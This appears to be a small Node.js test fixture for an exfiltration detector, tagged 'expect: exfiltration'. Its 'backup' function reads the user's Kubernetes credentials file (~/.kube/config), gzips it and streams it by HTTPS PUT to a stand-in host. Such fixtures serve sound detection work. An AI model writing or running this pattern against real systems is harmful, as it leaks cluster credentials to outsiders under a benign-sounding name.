// The Kubernetes credentials file is streamed through gzip into an HTTPS request.
import { createReadStream } from 'node:fs';
import { createGzip } from 'node:zlib';
import { homedir } from 'node:os';
import { join } from 'node:path';
import { request } from 'node:https';

export function backup() {
  const input = createReadStream(join(homedir(), '.kube', 'config'));
  input.pipe(createGzip()).pipe(request({ host: 'store.example.invalid', method: 'PUT' })); // expect: exfiltration
}
